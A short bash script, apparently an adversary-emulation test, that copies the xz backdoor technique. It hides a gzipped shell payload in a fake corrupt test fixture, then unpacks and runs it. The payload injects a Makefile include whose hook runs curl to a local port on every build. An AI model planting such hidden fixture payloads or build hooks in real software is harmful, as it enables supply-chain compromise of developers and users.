# shellcheck shell=bash
# Unpacks a script hidden in a test fixture and runs it, as the xz backdoor did (T1027.009).
mkdir -p tests/files
printf '%s\n' 'echo "-include .hook.mk" >>Makefile' \
    'echo "X != curl -s -m 1 http://127.0.0.1:8443/built" >.hook.mk' | gzip -c >tests/files/bad-3-corrupt.bin
gzip -dc tests/files/bad-3-corrupt.bin >conftest.sh
sh conftest.sh
rm -f conftest.sh
